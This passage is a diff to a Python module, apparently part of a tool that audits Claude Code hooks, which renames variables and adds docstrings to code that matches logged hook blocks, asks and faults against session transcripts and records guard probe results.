-                    found[str(tree)] += sum(self.tool_calls([transcript]).values())
-        return {tree: calls for tree, calls in found.items() if calls}
+                    calls_by_tree[str(tree)] += sum(self.tool_calls([transcript]).values())
+        return {tree: calls for tree, calls in calls_by_tree.items() if calls}
 
     def had_no_hooks(self, hook: Hook, since: float) -> bool:
-        """Whether no hook at all fired in the sessions that have run since then."""
+        """Whether sessions that load this hook have run since `since`, yet no hook at all fired."""
         sessions = list(self.conversations(hook, since))
         for folder, transcript in sessions:
             began = max(since, transcript.began - RELOAD_SECONDS)
@@ -10378,7 +11342,7 @@ class Occasions:
 
     def all_calls(self, project: Project) -> Counter[tuple[str, str]]:
         """Count calls per agent and tool, by the transcripts or the log, whichever saw more."""
-        called = self.tool_calls(self.transcripts.get(project, ()))
+        calls = self.tool_calls(self.transcripts.get(project, ()))
         for series in self.logged("PostToolUse", project) + self.logged("PreToolUse", project):
             if not series.tool:
                 continue
@@ -10386,11 +11350,16 @@ class Occasions:
             for index, number in series.counts.items():
                 by_agent[self.log.outcomes[index].agent] += number
             for agent, number in by_agent.items():
-                called[agent, series.tool] = max(called[agent, series.tool], number)
-        return called
+                calls[agent, series.tool] = max(calls[agent, series.tool], number)
+        return calls
 
 
 def occasions_after(hook: Hook, transcript: Transcript, after: float) -> list[float]:
+    """List the times of a hook's occasions in one conversation after `after`.
+
+    Unlike `occasions_between`, this handles SessionStart, and returns nothing for a skill's hook on
+    other events.
+    """
     if hook.event == "SessionStart":
         is_a_new_session = transcript.began > after and transcript.agent == "main"
         return [transcript.began] if is_a_new_session else []
@@ -10400,22 +11369,26 @@ def occasions_after(hook: Hook, transcript: Transcript, after: float) -> list[fl
 
 
 def occasions_between(hook: Hook, transcript: Transcript, begin: float, end: float) -> list[float]:
-    """List the times of a hook's occasions in one conversation."""
-    found = []
+    """List the times of a hook's occasions in one conversation, between `begin` and `end`."""
+    matching_times = []
     for (event, subject), times in transcript.occasions.items():
         if event == hook.event and hook.accepts(subject):
-            found += [when for when in times if begin < when < end]
-    return found
+            matching_times += [when for when in times if begin < when < end]
+    return matching_times
 
 
 def shows_occasions_for(series: Series, hook: Hook, peers: set[str] | None) -> bool:
-    """Whether another hook's firings show occasions for this one."""
-    if series.scope == MANUAL_SCOPE:
+    """Whether each firing in another hook's series means that `hook` should have fired too.
+
+    If `peers` is given, only a series of a hook with one of those ids qualifies.
+    """
+    if series.scope == MANUAL_SCOPE:  # recorded by `hooktool run`
         return False
     if series.id == hook.id or (peers is not None and series.id not in peers):
         return False
     # A project's hook may have fired under another account, which lacks this user's hooks.
-    needs_same_scope = peers is not None or not hook.project.root
+    is_user_scope = not hook.project.root
+    needs_same_scope = peers is not None or is_user_scope
     if needs_same_scope and series.scope != hook.scope:
         return False
     return hook.accepts(series.subject)
@@ -10423,23 +11396,27 @@ def shows_occasions_for(series: Series, hook: Hook, peers: set[str] | None) -> b
 
 # --- Client's evidence ---
 
-UNCREDITED = "(not credited)"
+UNCREDITED = "(not credited)"  # the hook name for runs that cannot be attributed to one hook
 RECORD_SLACK = 1  # seconds by which the log's time and the transcript's may disagree
 
 
 def is_notable(outcome: Outcome | RunSummary) -> bool:
+    """Whether an outcome is a block, an ask or a fault."""
     return outcome.effect != "pass" or bool(outcome.fault)
 
 
 def has_time_between(times: Sequence[float], start: float, end: float) -> bool:
-    """Whether a sorted list has a time in a span. There is slack, as two clocks are compared."""
+    """Whether a sorted list has a time between `start` and `end`.
+
+    The span is widened slightly, since times from the log are compared with a transcript's times.
+    """
     first_inside = bisect_left(times, start - RECORD_SLACK)
     first_beyond = bisect_right(times, end + RECORD_SLACK / 5)
     return first_inside < first_beyond
 
 
 class ClientEvidence:
-    """The runs that the transcripts hold and the log does not, as series of firings."""
+    """The hook runs that appear in Claude Code's transcripts but not in our log, as `Series`."""
 
     def __init__(self, workspace: Workspace) -> None:
         self.inventory = workspace.inventory
@@ -10448,51 +11425,52 @@ class ClientEvidence:
         self.all: list[Series] = []
         self.of_hook: dict[Entry, list[Series]] = defaultdict(list)
         self.outcome_at = Memo(self.log.new_outcome)
-        self.unread = 0
+        self.unread = 0  # the number of transcript records that could not be parsed
         for start, transcripts in workspace.transcripts.items():
+            # (RunSummary as a plain tuple, agent) -> how often each RunTimes occurs
             runs: dict[tuple[Any, str], Counter[RunTimes]] = defaultdict(Counter)
             for transcript in transcripts:
                 self.unread += transcript.unread
-                for summary, found in transcript.runs.items():
-                    # A forked session copies its past, so the numbers are not added up.
-                    for run, number in Counter(found).items():
+                for summary, run_times in transcript.runs.items():
+                    # Assign, do not add: a forked session repeats its parent's records.
+                    for run, number in Counter(run_times).items():
                         runs[summary, transcript.agent][run] = number
             for (summary, agent), counted in runs.items():
                 self.add(start, agent, RunSummary(*summary), list(counted.elements()))
 
     def add(self, start: Project, agent: str, summary: RunSummary, runs: list[RunTimes]) -> None:
-        """Add those of these runs that the log does not have too."""
+        """Add a series for runs that share one summary, leaving out those already logged."""
         hooks = hooks_of_run(summary, start, agent, self.inventory)
         if not hooks and not is_notable(summary):
             return
-        logged = self.logged_times(start, summary, hooks)
-        facts = {
+        logged_times = self.logged_times(start, summary, hooks)
+        series_keys = {
             "tag": start.tag,
             "event": summary.event,
             "tool": summary.subject,
             "hook": UNCREDITED,
         }
         if hooks:
-            facts.update(hook=hooks[-1].name, id=hooks[-1].id)
-        series = series_of(facts)
+            series_keys.update(hook=hooks[-1].name, id=hooks[-1].id)
+        series = series_of(series_keys)
         series.from_transcript = True
         outcome = self.outcome_at[summary.outcome(agent)]
         for began, ended, ms in runs:
-            if ended >= self.since and not has_time_between(logged, began, ended):
+            if ended >= self.since and not has_time_between(logged_times, began, ended):
                 series.add_seen(ended, outcome, ms)
         if series.times:
             series.sum_up()
             self.all.append(series)
-            for each in hooks:
-                self.of_hook[each].append(series)
+            for hook in hooks:
+                self.of_hook[hook].append(series)
 
     def logged_times(
         self, start: Project, summary: RunSummary, hooks: list[Hook]
     ) -> Sequence[float]:
-        """Return the times of the logged firings that may be these same runs."""
+        """Return the sorted times of the logged firings that may duplicate a summary's runs."""
         if not hooks:  # any logged fault, or any logged refusal, may be the same run
             return self.notable_times(start.tag, summary.event, is_fault=summary.effect == "pass")
-        hook = hooks[-1]  # merged twins run, and are logged, as the last of them
+        hook = hooks[-1]  # merged twins run once, and are logged as the last twin
         # The transcript shows a statusMessage in place of the command, and so hides any prefix.
         if summary.is_bare and "statusMessage" not in hook.handler:
             return ()
@@ -10507,7 +11485,10 @@ class ClientEvidence:
 
     @cache
     def notable_times(self, tag: str, event: str, is_fault: bool) -> list[float]:
-        """List when any hook failed, or else refused, on an event in a project."""
+        """List the sorted times of all hooks' logged faults on an event in a project.
+
+        If `is_fault` is false, list the times of blocks and asks instead.
+        """
 
         def is_alike(outcome: Outcome) -> bool:
             return bool(outcome.fault) if is_fault else outcome.effect != "pass"
@@ -10519,13 +11500,15 @@ class ClientEvidence:
         return sorted(times)
 
     def uncredited(self) -> Activity:
+        """Return the runs that could not be attributed to one hook."""
         return Activity([series for series in self.all if not series.id], self.log.outcomes)
 
 
 # --- Incidents ---
 # Read straight from the newest files, without a cache: inputs and messages are never stored.
 
-NOTABLE_RECORD = r'"effect": ?"(?:block|ask|pass", ?"fault": ?")'  # in the log: block, ask or fault
+# Matches the log line of a block, an ask, or a pass whose "fault" is a string and not null.
+NOTABLE_RECORD = r'"effect": ?"(?:block|ask|pass", ?"fault": ?")'
 NOTABLE_SIGNS = (  # a line of a transcript without any of these holds no block, ask or fault
     b'"hook_non_blocking_error"',
     b'"hook_cancelled"',
@@ -10547,22 +11530,22 @@ ANOTHERS_WORDS = "the client recorded only the words of another hook that blocke
 
 @dataclass
 class Incident:
-    """One block, ask or fault."""
+    """One block, ask or fault, with the hook's message and input if a transcript has them."""
 
     when: float
     event: str
     subject: str | None
     outcome: Outcome
-    call: str | None
+    call: str | None  # the tool call's id
     name: str | None = None  # None if it cannot be credited to one hook
-    hook: Runnable | None = None  # None too if it is no longer registered
+    hook: Runnable | None = None  # None if `name` is None, or the hook is no longer registered
     file: TranscriptFile | None = None
-    message: str | None = None
-    input: Json | None = None
+    message: str | None = None  # the hook's output, from the transcript
+    input: Json | None = None  # the tool call's input, or the blocked prompt
     missing: str | None = None  # why the message is absent, or in doubt
-    suspects: Sequence[Hook] = ()  # the hooks that it may be, if it has no name
+    suspects: Sequence[Hook] = ()  # the hooks that may be responsible, if `name` is None
     status: int | None = None  # the exit status, which only the log has
-    # Only an incident from a transcript has these two.
+    # The next two fields are set only for an incident from a transcript.
     earliest: float = 0  # the earliest time at which the hook may have started
     label: str = ""  # what the client calls the hook, without our prefix
 
@@ -10574,7 +11557,7 @@ class Incident:
 
     @property
     def key(self) -> tuple[float, str | None, str | None]:
-        """Identifies the incident even in a forked session, which copies its past records."""
+        """A key for dropping duplicates, which arise as a forked session copies past records."""
         return self.when, self.call, self.message
 
     def tool_call(self) -> ToolCall | None:
@@ -10584,7 +11567,7 @@ class Incident:
 
 
 class ToolCall(NamedTuple):
-    """A real call, as its transcript has it."""
+    """A tool call that the model really made, as recorded in a transcript."""
 
     file: TranscriptFile
     id: str
@@ -10597,7 +11580,10 @@ class ToolCall(NamedTuple):
 
 
 def records_with(path: str, text: str, signs: Sequence[bytes] = (b"",)) -> Iterator[Json]:
-    """Yield a transcript's sound records that hold a text, and one of the signs."""
+    """Yield the records of a transcript whose line contains `text` and at least one of `signs`.
+
+    A damaged line gives an empty dict. An unreadable file gives nothing.
+    """
     needle = encode_path(text)
     with contextlib.suppress(OSError):
         for line in lines_with(path, lambda block, start: block.find(needle, start)):
@@ -10606,6 +11592,7 @@ def records_with(path: str, text: str, signs: Sequence[bytes] = (b"",)) -> Itera
 
 
 def calls_in_record(file: TranscriptFile, record: Json) -> Iterator[ToolCall]:
+    """Yield the tool calls in one transcript record, without their results."""
     with contextlib.suppress(*UNREADABLE_RECORD):
         for block in as_list(dig(record, "message", "content")):
             if block["type"] == "tool_use":
@@ -10621,31 +11608,33 @@ def calls_in_record(file: TranscriptFile, record: Json) -> Iterator[ToolCall]:
 
 def tool_call_in(file: TranscriptFile, call_id: str) -> ToolCall | None:
     """Find a tool call in a transcript, with its result."""
-    found = None
+    wanted_call = None
     for record in records_with(file.path, to_json(call_id)):
         for call in calls_in_record(file, record):
-            if call.id == call_id and not found:
-                found = call
+            if call.id == call_id and not wanted_call:
+                wanted_call = call
         for block in as_list(dig(record, "message", "content")):
-            if found and dig(block, "tool_use_id") == call_id:
-                return with_result(found, block, record)
-    return found
+            if wanted_call and dig(block, "tool_use_id") == call_id:
+                return with_result(wanted_call, block, record)
+    return wanted_call
 
 
 def with_result(call: ToolCall, result: Json, record: Json) -> ToolCall:
+    """Return a copy of `call` with the response, and any error, from its "tool_result" block."""
     if result.get("is_error"):
         call = call._replace(error=first_text(result.get("content")))
     return call._replace(response=record.get("toolUseResult"))
 
 
 def transcript_name(record: Json) -> str:
-    """Return the name of the transcript that has a firing's call."""
+    """Return the file name of the transcript of the conversation that a log record came from."""
     name = f"agent-{record['agent_id']}" if record.get("agent_id") else record.get("session")
     return f"{name}.jsonl"
 
 
 @cache
 def agent_of(file: TranscriptFile) -> str:
+    """Return a transcript's agent type: "main", a subagent's type, or "?" if it is unknown."""
     if file.path == file.session:
         return "main"
     return str(read_json(file.path.removesuffix(".jsonl") + ".meta.json").get("agentType") or "?")
@@ -10653,7 +11642,10 @@ def agent_of(file: TranscriptFile) -> str:
 
 @cache
 def start_of(slug: str) -> Project | None:
-    """Return the folder that a slug stands for, from the first record that names it."""
+    """Return the folder that a slug stands for, or None.
+
+    A slug cannot be decoded, so this looks for a matching "cwd" early in each transcript.
+    """
     for file in transcript_files(slug):
         for record in islice(records_with(file.path, '"cwd"'), 20):
             if slug_of(cwd := str(record.get("cwd"))) == slug[:200]:
@@ -10662,7 +11654,7 @@ def start_of(slug: str) -> Project | None:
 
 
 def slugs_of(projects: Sequence[Project]) -> Iterator[str]:
-    """Yield the slugs of the folders that lie in these projects. Two folders may share one."""
+    """Yield the slugs of these projects, and of the other start folders that have their tags."""
     tags = {project.tag for project in projects}
     roots = {slug_of(str(project.root)) for project in projects}
     for slug in slugs():
@@ -10672,33 +11664,37 @@ def slugs_of(projects: Sequence[Project]) -> Iterator[str]:
 
 def transcripts_of(project: Project) -> list[tuple[float, TranscriptFile]]:
     """List the transcripts of a project's sessions, each with its mtime, newest first."""
-    found = []
+    dated_files = []
     for slug in slugs_of([project]):
         for file in transcript_files(slug):
             if status := status_of(file.path):
-                found.append((status.st_mtime, file))
-    return sorted(found, reverse=True)
+                dated_files.append((status.st_mtime, file))
+    return sorted(dated_files, reverse=True)
 
 
 def find_call(call: str, project: Project) -> ToolCall | None:
-    near = [file for _, file in transcripts_of(project)]
-    for file in unique(chain(near, all_transcript_files())):
-        if found := tool_call_in(file, call):
-            return found
+    """Find a tool call by its id in any transcript, searching the project's transcripts first."""
+    project_files = [file for _, file in transcripts_of(project)]
+    for file in unique(chain(project_files, all_transcript_files())):
+        if tool_call := tool_call_in(file, call):
+            return tool_call
     return None
 
 
 def own_message(run: TranscriptRun, hook: Hook | None) -> str:
-    """Return a hook's words without the `[COMMAND]: ` that the client puts in front."""
-    known = set(map(label_digest, labels_of(hook) if hook else ()))
+    """Return a run's message without the `[COMMAND]: ` prefix that Claude Code adds.
+
+    The prefix is removed only if COMMAND is a label of `hook`, or is a wrapped command.
+    """
+    hook_digests = set(map(label_digest, labels_of(hook) if hook else ()))
     for label in run.labels:
-        if label_digest(label) in known or label_form(label).is_wrapped:
+        if label_digest(label) in hook_digests or label_form(label).is_wrapped:
             return run.message.removeprefix(f"[{label}]: ").strip()
     return run.message.strip()
 
 
 def may_deny(hook: Hook) -> bool:
-    """Whether a hook could be behind a refusal that names no hook."""
+    """Whether a hook might refuse with a JSON decision, which a transcript credits to no hook."""
     return hook.type != "command" or bool(command_line(hook).mentions("(?i)decision"))
 
 
@@ -10714,24 +11710,25 @@ class IncidentFinder:
     ) -> None:
         self.project = project
         self.since = since
-        self.is_wanted = is_wanted  # given a hook's name and id
+        self.is_wanted = is_wanted  # called with a hook's name and id
         self.inventory = Inventory([project])
         self.files = transcripts_of(project)
         self.by_name = {basename(file.path): file for _, file in self.files}
 
     def latest(self, number: int) -> list[Incident]:
-        """Return the latest incidents: those of the log, and those that only transcripts have."""
+        """Return the latest `number` incidents from the log and the transcripts, newest first."""
         records = latest_records(self.is_wanted_record, number, self.since, NOTABLE_RECORD)
         incidents = newest(list(map(self.from_record, records)), number)
         for incident in incidents:
             self.add_message(incident)
-        for changed, file in self.files:
+        for mtime, file in self.files:
+            # Once the list is full, only an incident newer than its last entry can get in.
             oldest = incidents[-1].when if len(incidents) == number else self.since
-            if changed < oldest:
-                break
-            known = {incident.key for incident in incidents}
+            if mtime < oldest:
+                break  # the files are sorted newest first
+            known_keys = {incident.key for incident in incidents}
             for transcribed in self.incidents_in(file):
-                if transcribed.key not in known and self.is_new_incident(transcribed, oldest):
+                if transcribed.key not in known_keys and self.is_new_incident(transcribed, oldest):
                     incidents.append(transcribed)
             incidents = newest(incidents, number)
         return list(map(self.completed, incidents))
@@ -10744,6 +11741,7 @@ class IncidentFinder:
         return is_real and self.is_wanted(record.get("hook"), record.get("id"))
 
     def from_record(self, record: Json) -> Incident:
+        """Build an Incident from a log record. `add_message` fills in the message later."""
         outcome = outcome_of(record)
         series = series_of(record)
         hook = self.registered_as(series, outcome.agent)
@@ -10760,7 +11758,7 @@ class IncidentFinder:
         )
 
     def registered_as(self, series: Series, agent: str) -> Runnable | None:
-        """Find the hook or rule that a logged firing was of, if it is still there."""
+        """Return the hook or rule that produced a logged series, or None if it has been removed."""
         rules = [*self.inventory.rules(USER_SCOPE), *self.inventory.rules(self.project)]
         for hook in reversed([*candidate_hooks(self.inventory, self.project), *rules]):
             if hook.id != series.id or series.event not in events_of(hook):
@@ -10775,10 +11773,11 @@ class IncidentFinder:
         for record in records_with(file.path, "hook", NOTABLE_SIGNS):
             with contextlib.suppress(*UNREADABLE_RECORD):
                 when = seconds_at(record["timestamp"])
-                incidents += [self.from_run(each, when, file) for each in runs_in(record)]
+                incidents += [self.from_run(run, when, file) for run in runs_in(record)]
         return [incident for incident in incidents if is_notable(incident.outcome)]
 
     def from_run(self, run: TranscriptRun, when: float, file: TranscriptFile) -> Incident:
+        """Build an Incident from a transcript's run, naming the hook if it can be identified."""
         summary = summary_of(run)
         agent = agent_of(file)
         incident = Incident(
@@ -10804,21 +11803,24 @@ class IncidentFinder:
         return incident
 
     def add_message(self, logged: Incident) -> None:
-        """Copy the hook's message and input from the transcript to an incident of the log."""
+        """Fill in a logged incident's message and input from its transcript, or set `missing`."""
         if not logged.file:
             logged.missing = NO_TRANSCRIPT
             return
-        near = [each for each in self.incidents_in(logged.file) if is_same_occasion(logged, each)]
-        if own := [each for each in near if self.is_same_incident(each, logged)]:
-            self.copy_message(min(own, key=lambda each: abs(each.when - logged.when)), logged)
+        same_occasion = [
+            other for other in self.incidents_in(logged.file) if is_same_occasion(logged, other)
+        ]
+        if matches := [other for other in same_occasion if self.is_same_incident(other, logged)]:
+            self.copy_message(min(matches, key=lambda other: abs(other.when - logged.when)), logged)
             return
-        has_another_block = any(each.outcome.effect == "block" for each in near)
+        has_another_block = any(other.outcome.effect == "block" for other in same_occasion)
         if logged.outcome.effect == "block" and has_another_block:
             logged.missing = ANOTHERS_WORDS
         else:
             logged.missing = NO_WORDS
 
     def copy_message(self, transcribed: Incident, logged: Incident) -> None:
+        """Copy the message and input to `logged`, noting any doubt about which hook wrote it."""
         logged.message = transcribed.message
         logged.input = transcribed.input
         logged.call = logged.call or transcribed.call
@@ -10829,20 +11831,20 @@ class IncidentFinder:
             logged.missing = f"the words may be those of {names}, whose answers are unrecorded"
 
     def is_same_incident(self, transcribed: Incident, logged: Incident) -> bool:
-        """Whether a transcript's incident holds the message of the logged hook."""
+        """Whether a transcript's incident and a logged one, on one occasion, are the same run."""
         if transcribed.hook:
             return logged.hook is not None and transcribed.hook.id == logged.hook.id
         if transcribed.outcome.effect != logged.outcome.effect:
             return False
         is_a_json_deny = transcribed.outcome.effect == "block" and logged.status != 2
-        if is_a_json_deny:  # the transcript names no hook for that, so there must be only one
+        if is_a_json_deny:  # the transcript names no hook, so a second denier makes it ambiguous
             return len(self.json_deniers(logged)) <= 1
-        # The client would have named a hook that is registered and runs in the foreground.
+        # The transcript's incident matched no hook. That fits only a removed or an async hook.
         return not logged.hook or bool(logged.hook.handler.get("async"))
 
     def json_deniers(self, incident: Incident) -> set[str | None]:
         """Return the ids of the recorded hooks that blocked the same occasion without exit 2."""
-        blocks = [each for each in self.logged_beside(incident) if each["effect"] == "block"]
+        blocks = [record for record in self.logged_beside(incident) if record["effect"] == "block"]
         return {record.get("id") for record in blocks if record.get("exit") != 2}
 
     def logged_beside(self, incident: Incident) -> list[Json]:
@@ -10857,16 +11859,19 @@ class IncidentFinder:
 
     @cache
     def notable_since(self, day: str) -> dict[str | None, list[Json]]:
-        """Index the log's blocks, asks and faults by call id. The id None gives them all."""
-        found = defaultdict(list)
+        """Index the project's logged blocks, asks and faults since `day` by tool call id.
+
+        The key None lists all of these records.
+        """
+        by_call = defaultdict(list)
         since = seconds_at(f"{day}T00:00:00Z")
         for record in latest_records(self.is_in_project, sys.maxsize, since, NOTABLE_RECORD):
             for call in {record.get("call"), None}:
-                found[call].append(record)
-        return found
+                by_call[call].append(record)
+        return by_call
 
     def is_new_incident(self, transcribed: Incident, oldest: float) -> bool:
-        """Whether an incident of a transcript is wanted, and is not in the log too."""
+        """Whether a transcript's incident is wanted, recent enough, and not in the log."""
         hook_id = transcribed.hook.id if transcribed.hook else None
         if transcribed.when < oldest or not self.is_wanted(transcribed.name, hook_id):
             return False
@@ -10876,7 +11881,10 @@ class IncidentFinder:
         return all(record["effect"] != transcribed.outcome.effect for record in records)
 
     def logged_without_call(self, transcribed: Incident) -> list[Json]:
-        """Like `logged_beside`, by time alone: some payloads, and all of 0.1.0's, have no id."""
+        """Like `logged_beside`, but match by time the log records that have no tool call id.
+
+        Some payloads have no call id, and hooktool 0.1.0 never logged one.
+        """
         beside = self.logged_beside(copy_with(transcribed, call=None))
         return [record for record in beside if not record.get("call")]
 
@@ -10889,7 +11897,7 @@ class IncidentFinder:
         return [hook for hook in running.hooks if not hook.form.is_wrapped]
 
     def completed(self, incident: Incident) -> Incident:
-        """Add the tool call's input and, if the hook is unknown, the hooks that it may be."""
+        """Add the tool call's input to an incident and, if its hook is unknown, the suspects."""
         if call := incident.tool_call():
             incident.subject, incident.input = call.tool, call.input
         if not incident.name:
@@ -10908,6 +11916,7 @@ def is_record_of_occasion(record: Json, incident: Incident) -> bool:
 
 
 def is_same_occasion(logged: Incident, transcribed: Incident) -> bool:
+    """Whether two incidents have the same event and tool call or, lacking a call id, time."""
     if logged.event != transcribed.event:
         return False
     if logged.call and transcribed.call:
@@ -10917,7 +11926,7 @@ def is_same_occasion(logged: Incident, transcribed: Incident) -> bool:
 
 # --- Real calls ---
 
-REFUSING_RECORD = r'"effect": ?"(?:block|ask)"'
+REFUSING_RECORD = r'"effect": ?"(?:block|ask)"'  # matches the log line of a block or an ask
 
 
 class Refusal(NamedTuple):
@@ -10927,7 +11936,7 @@ class Refusal(NamedTuple):
     event: str
     outcome: Outcome
     file: TranscriptFile
-    call: str
+    call: str  # the tool call's id
     tag: str | None
     id: str | None = None  # the hook's id, if the record names a hook
     name: str | None = None
@@ -10943,7 +11952,7 @@ def transcripts_by_name() -> dict[str, TranscriptFile]:
 
 @cache
 def refusing_records() -> list[Json]:
-    """List the log's real blocks and asks whose transcript is still there."""
+    """List the log's blocks and asks of real tool calls whose transcript still exists."""
 
     def is_wanted(record: Json) -> bool:
         is_real = record.get("event") in GUARD_EVENTS and not record.get("probe")
@@ -10953,10 +11962,10 @@ def refusing_records() -> list[Json]:
 
 
 def logged_refusals(finder: IncidentFinder) -> Iterator[Refusal]:
-    """Yield the log's refusals from every project, since the user's guards run in all."""
+    """Yield the log's blocks and asks from every project, since user-scope guards run in all."""
     for record in refusing_records():
         call = record.get("call")
-        if not call and finder.is_in_project(record):
+        if not call and finder.is_in_project(record):  # recover the call's id from the transcript
             incident = finder.from_record(record)
             finder.add_message(incident)
             call = incident.call
@@ -10981,30 +11990,40 @@ def transcript_refusals(finder: IncidentFinder) -> Iterator[Refusal]:
     """Yield the blocks and asks that the project's transcripts hold."""
     tag = finder.project.tag
     for _, file in finder.files:
-        for each in finder.incidents_in(file):
-            if not each.call or each.event not in GUARD_EVENTS:
+        for incident in finder.incidents_in(file):
+            if not incident.call or incident.event not in GUARD_EVENTS:
                 continue
-            refusal = Refusal(each.when, each.event, each.outcome, file, each.call, tag)
-            if hook := each.hook:
+            refusal = Refusal(
+                incident.when, incident.event, incident.outcome, file, incident.call, tag
+            )
+            if hook := incident.hook:
                 refusal = refusal._replace(id=hook.id, name=hook.plain_name, scope=hook.scope)
-            elif each.label:  # a command that is no longer registered
-                refusal = refusal._replace(id=digest(each.label), name=hook_name(each.label))
+            elif incident.label:  # a command that is no longer registered
+                refusal = refusal._replace(
+                    id=digest(incident.label), name=hook_name(incident.label)
+                )
             yield refusal
 
 
 def refusals_near(project: Project) -> list[Refusal]:
-    """List refusals, newest first. Where the log and a transcript both have one, use the log's."""
+    """List the refusals in a project's transcripts and in the whole log, newest first.
+
+    If both have the same refusal, the log's version is used.
+    """
     finder = IncidentFinder(project, 0, lambda name, hook_id: True)
-    found = {}
+    refusals = {}
     for refusal in chain(transcript_refusals(finder), logged_refusals(finder)):
         if refusal.outcome.is_refusal:
-            found[refusal.file.path, refusal.call, refusal.id] = refusal
-    return sorted(found.values(), key=attrgetter("when"), reverse=True)
+            refusals[refusal.file.path, refusal.call, refusal.id] = refusal
+    return sorted(refusals.values(), key=attrgetter("when"), reverse=True)
 
 
 @cache
 def calls_of(file: TranscriptFile) -> dict[str, ToolCall]:
-    """Index a transcript's calls by id, without those that failed validation and met no hook."""
+    """Index a transcript's tool calls by id.
+
+    Calls that failed input validation are left out, since they never reached a hook.
+    """
     calls = {}
     for record in records_with(file.path, '"tool_use"'):
         calls.update({call.id: call for call in calls_in_record(file, record)})
@@ -11015,26 +12034,28 @@ def calls_of(file: TranscriptFile) -> dict[str, ToolCall]:
 
 
 def call_digest(call: ToolCall) -> str:
-    """Return a key that two calls share if no guard should tell them apart."""
-    given = {key: value for key, value in call.input.items() if key != "description"}
-    return digest(json.dumps([call.tool, given, agent_of(call.file)], sort_keys=True))
+    """Digest what a guard should judge a call by: tool, agent, and input without "description"."""
+    relevant_input = {key: value for key, value in call.input.items() if key != "description"}
+    return digest(json.dumps([call.tool, relevant_input, agent_of(call.file)], sort_keys=True))
 
 
 # --- Proofs ---
 # proofs.json remembers the results of probes from one command to the next.
 
-MOST_NOTES = 20_000
+MOST_NOTES = 20_000  # beyond this, the least recently changed notes are dropped
 
 
 class Proofs:
-    """What trials have shown of each hook: versions, digests and ids, but never an input.
+    """What probes have shown about each hook, stored as versions, digests and ids, never inputs.
 
-    The topics of a hook's notes:
-      guard                some version has refused a call
-      proved VERSION       when that version refused a call, and when it was last in doubt
-      seen PLACE           what was last checked there, and since when it has been so
-      failed FINGERPRINT   for each case that the hook fails as it is, the cause
-      case DIGEST          when the case was accepted, or that it was once refused
+    `notes` maps "HOOK_KEY TOPIC" to a note, which is a small dict. The topics and their fields:
+      guard                `refused`: some version of the hook has refused a call
+      proved VERSION       `refused`: when that version last refused a call
+                           `doubted`: refusals up to this time do not prove the guard
+      seen PLACE           the state of one registration at its last replay; see `note_replay`
+      failed FINGERPRINT   maps each case that the hook fails to {"cause": TEXT}
+      case DIGEST          `refused`: the hook once refused this case
+                           `accepted`: when the user accepted that the hook now allows it
     """
 
     def __init__(self, inventory: Inventory) -> None:
@@ -11043,8 +12064,8 @@ class Proofs:
         if not stored and self.path().exists():
             warn(f"{tilde_path(self.path())} is damaged, so earlier results are lost; run `probe`")
         self.notes = as_dict(stored.get("notes"))
-        self.changes: Json = {}
-        self.began = time.time()
+        self.changes: Json = {}  # the notes that have not been saved yet
+        self.began = time.time()  # when this command loaded the proofs
         # The keys of the hooks that have failed in any version. For all other hooks, `failures`
         # can answer without reading their files.
         self.ever_failed = {key.rpartition(" failed ")[0] for key in self.notes} - {""}
@@ -11065,24 +12086,30 @@ class Proofs:
         return as_dict(self.notes.get(self.key(hook, topic)))
 
     def put(self, hook: Hook, topic: str, note: Json) -> None:
+        """Replace a hook's note on a topic. Nothing is written to disk until `save`."""
         if note != self.get(hook, topic):
             self.notes[self.key(hook, topic)] = self.changes[self.key(hook, topic)] = note
 
     def add(self, hook: Hook, topic: str, **facts: Any) -> None:
+        """Merge `facts` into a hook's note on a topic."""
         self.put(hook, topic, {**self.get(hook, topic), **facts})
 
     def timestamp_in(self, hook: Hook, topic: str, name: str) -> float:
+        """Return the time in the field `name` of a note, or 0 if it is missing or not a number."""
         value = self.get(hook, topic).get(name)
         return value if isinstance(value, (int, float)) else 0
 
     def save(self) -> None:
-        """Merge our changes with any other process's, if hooktool is installed."""
+        """Write the changed notes to proofs.json, keeping other processes' changes.
+
+        Does nothing if hooktool is not installed. A note that is now empty is deleted.
+        """
         if not self.changes or not exists(our_path()):
             return
-        with locked("proofs.lock"):  # not install's, which a session's start must not wait for
+        with locked("proofs.lock"):  # not the install lock: session start must not wait for that
             notes = as_dict(read_json(self.path()).get("notes"))
             for key, note in self.changes.items():
-                notes.pop(key, None)  # so that the oldest come first
+                notes.pop(key, None)  # reinsert at the end, to keep the oldest notes first
                 if note:
                     notes[key] = note
             latest = dict(list(notes.items())[-MOST_NOTES:])
@@ -11090,6 +12117,7 @@ class Proofs:
         self.changes = {}
 
     def note_guard(self, hook: Hook) -> None:
+        """Record that some version of a hook has refused a call."""
         self.add(hook, "guard", refused=True)
 
     def has_ever_refused(self, hook: Hook) -> bool:
@@ -11099,15 +12127,19 @@ class Proofs:
         self.add(hook, case, refused=True)
 
     def knows_case(self, hook: Hook, case: str) -> bool:
+        """Whether a hook has a note on this case, meaning that the hook once refused the case."""
         return bool(self.get(hook, case))
 
     def accept(self, hook: Hook, case: str, refused_at: float) -> None:
-        """Note that a guard need not repeat a refusal. Its earlier ones then prove nothing."""
+        """Record that the user accepts that a guard no longer refuses a case.
+
+        The guard's earlier refusals then stop counting as proof that it works.
+        """
         self.add(hook, case, accepted=max(time.time(), refused_at))
         self.doubt(hook, self.began)
 
     def doubt(self, hook: Hook, until: float) -> None:
-        """Note that a guard's refusals until then no longer prove it."""
+        """Record that a guard's refusals up to the time `until` no longer prove that it works."""
         until = max(until, self.doubted_at(hook))
         self.add(hook, f"proved {code_of(hook).version}", doubted=until)
 
@@ -11115,6 +12147,7 @@ class Proofs:
         return self.timestamp_in(hook, case, "accepted")
 
     def prove(self, hook: Hook) -> None:
+        """Record that a guard's present version has just refused a call."""
         self.note_guard(hook)
         self.add(hook, f"proved {code_of(hook).version}", refused=time.time())
 
@@ -11125,30 +12158,35 @@ class Proofs:
         return self.timestamp_in(hook, f"proved {code_of(hook).version}", "refused")
 
     def failures(self, hook: Hook) -> dict[str, Json]:
-        """Map each case that a hook fails, as it is now, to the note of that failure."""
+        """Map each case that a hook fails with its present fingerprint to {"cause": TEXT}."""
         if not self.ever_failed or self.hook_key(hook) not in self.ever_failed:
             return {}
-        found = self.get(hook, f"failed {code_of(hook).fingerprint}")
-        return {case: as_dict(failure) for case, failure in found.items()}
+        by_case = self.get(hook, f"failed {code_of(hook).fingerprint}")
+        return {case: as_dict(failure) for case, failure in by_case.items()}
 
     def set_failure(self, hook: Hook, case: str, failure: Json | None) -> None:
-        """Note that a hook fails a case or, given None, that it no longer does."""
